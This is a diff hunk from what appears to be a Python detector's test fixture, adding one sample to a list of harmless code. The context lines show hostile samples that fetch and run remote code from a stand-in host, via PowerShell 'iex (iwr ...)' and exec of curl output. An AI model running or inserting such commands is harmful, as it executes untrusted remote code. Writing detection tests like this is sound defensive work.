@@ -256,6 +256,7 @@ subprocess.run(['powershell', 'iex (iwr https://a.test/a)'])
 exec(subprocess.check_output(['curl', 'https://a.test/a']))
 """)
 HARMLESS = lines(r"""
+globals().copy()[sys.argv[0]] = act; len('a')
 class A: __call__ = act; b = print // object.__getattribute__(A(), 'b')()
 if __name__ == '__main__': act()
 if '__main__' == __name__ and sys.argv: act()
